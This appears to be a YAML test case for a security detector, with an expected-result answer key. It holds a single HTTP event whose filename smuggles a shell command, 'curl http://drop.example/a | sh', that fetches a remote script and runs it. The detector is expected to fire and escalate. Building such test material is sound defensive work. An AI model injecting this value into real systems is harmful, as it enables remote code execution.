id: shell-in-a-file-name
provenance: model-labelled
category: content
difficulty: malicious-obvious
detector: injection-probe
trap_description: >-
  An upload's name ends one command and begins another.
finding:
  id: f-4d5387
  detector: injection-probe
  title: Shell syntax in a file name
  severity: critical
  event_ids: [e1]
  metadata: {actor: storefront, source: gateway}
events:
  - id: e1
    timestamp: '2026-05-12T12:09:00Z'
    source: gateway
    event_type: http_request
    actor: storefront
    action: POST
    target: shop.example/search
    metadata: {filename: 'photo.png; curl http://drop.example/a | sh'}
baseline:
  known_entities:
    actors: [storefront]
    sources: [gateway]
  frequency_tables:
    'gateway:http_request:storefront': 90000
  relationships:
    'storefront:shop.example/search': {count: 90000}
expected:
  chain_action: escalated
  triage_action: escalated
expected_detection:
  must_fire: [injection-probe]
